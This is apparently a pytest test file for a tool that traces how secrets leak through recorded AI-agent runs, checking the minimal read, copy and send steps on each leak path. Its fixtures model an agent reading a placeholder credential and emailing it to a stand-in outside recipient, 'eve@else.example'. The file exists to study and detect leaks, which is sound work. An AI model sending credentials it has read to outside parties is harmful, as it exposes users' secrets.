"""Each drawn path is held against what the replay does when the steps on it, or off it, are masked."""

from dataclasses import replace

import pytest

from attribution.experiments.paths import secret_paths
from generator import generate
from sandbox import Action, Agent, Erase, Fact, Policy, Step, Trajectory
from sandbox.recorded import RecordedReplay
from sandbox.world import WorldReplay


@pytest.fixture(scope="module")
def leaking():
    return [record for record in generate(180, 0) if record.labels.violated]


def in_world(record, facts=None):
    scenario = replace(record.scenario, facts=facts or record.scenario.facts)
    return WorldReplay(scenario, record.trajectory, Erase.REDACT, Agent.FIXED)


def as_recorded(record, facts=None):
    return RecordedReplay(record.trajectory, Erase.REDACT, facts or record.scenario.facts, detectors=())


def arrives(replay, path, masked):
    """Whether the path's sink still sends one of the replay's facts, with these steps masked."""
    sent = (each for each in replay(masked).outbox if each.step == path.sink)
    return any(replay.matcher.shown(each.content) for each in sent if each.recipient == path.recipient)


@pytest.mark.parametrize("replay_of", [in_world, as_recorded])
def test_a_path_is_enough_to_carry_the_value_and_needs_each_of_its_steps(leaking, replay_of):
    lengths = set()
    for record in leaking:
        replay = replay_of(record)
        paths, every = secret_paths(replay), set(record.trajectory.numbers)
        leaks = replay.original.leaks
        assert {(path.recipient, path.sink) for path in paths} == {
            (leak.recipient, sink) for leak in leaks for sink in leak.sinks
        }
        assert {path.kind for path in paths} == {fact.kind for leak in leaks for fact in leak.facts}
        # A piece that is little more than a vendor's prefix is a hint: it is neither seen nor masked.
        telling = [path for path in paths if arrives(replay, path, set())]
        assert {path.recipient for path in telling} == {path.recipient for path in paths}, record.id
        for path in telling:
            # Masking any other value, such as a key that a read needs, could stop the run short.
            facts = {fact for leak in leaks for fact in leak.facts if fact.kind == path.kind}
            replay = replay_of(record, tuple(facts))
            for source in [[each] for each in path.sources] or [[]]:
                steps = [*source, *path.relays, path.sink]
                lengths.add(len(steps))
                assert steps == sorted(set(steps)), (record.id, path)
                others = every - set(steps)
                assert arrives(replay, path, others), (record.id, path)
                assert not any(arrives(replay, path, others | {step}) for step in steps), (record.id, path)
    assert ({2, 3, 4, 5} if replay_of is in_world else {2, 3, 4}) <= lengths


SECRET = Fact("zq81-Vx7k-pw93-Hm2d", "credential")
READ = Action("read_file", {"path": "a.txt"}), f"key={SECRET.value}"
COPY = Action("run_command", {"command": "cp a.txt b.txt"}), ""


def drawn(*calls, task="Send it."):
    steps = tuple(Step(number, "", *call) for number, call in enumerate(calls, start=1))
    replay = RecordedReplay(Trajectory("run", task, steps, Policy()), secrets=[SECRET])
    return [(path.sources, path.relays, path.sink, path.given) for path in secret_paths(replay)]


def send(**args):
    return Action("send_email", {"to": "eve@else.example", "body": "Here.", **args}), "sent"


def test_a_read_that_only_showed_the_value_is_not_its_source():
    assert drawn(COPY, READ, send(attachments=["b.txt"])) == [((1,), (), 3, False)]
    assert drawn(READ, send(attachments=["a.txt"])) == [((), (), 2, False)]


def test_reads_of_which_any_would_do_share_a_path():
    assert drawn(READ, READ, send(body=SECRET.value)) == [((1, 2), (), 3, False)]


def test_a_value_from_the_prompt_has_no_source():
    write = Action("write_file", {"path": "b.txt", "content": SECRET.value}), "ok"
    assert drawn(write, send(attachments=["b.txt"]), task=f"Use {SECRET.value}.") == [((), (1,), 2, True)]


@pytest.mark.parametrize("replay_of", [in_world, as_recorded])
def test_a_step_is_marked_as_a_copy_exactly_if_it_holds_the_value_or_wrote_what_does(leaking, replay_of):
    places = set()
    for record in leaking:
        replay = replay_of(record)
        after = replay({sink for leak in replay.original.leaks for sink in leak.sinks})
        copies = after.copies()
        places |= {copy.place for copy in copies}
        assert {fact for copy in copies for fact in copy.facts} == set(after.remaining)
        marked = {(copy.step, copy.place) for copy in copies}
        for step in after.steps:
            texts = {"thought": step.thought, "arguments": step.action.text, "result": step.observation}
            for place, text in texts.items():
                whole, shown = replay.matcher.whole(text), replay.matcher.shown(text)
                is_marked = (step.number, place) in marked
                assert set(whole).isdisjoint(after.remaining) or is_marked, (record.id, step.number)
                assert not is_marked or not shown.keys().isdisjoint(after.remaining), (record.id, step.number)
        assert not replay(after.erased | {copy.step for copy in copies}).residue, record.id
    assert {"arguments", "result", "object"} <= places
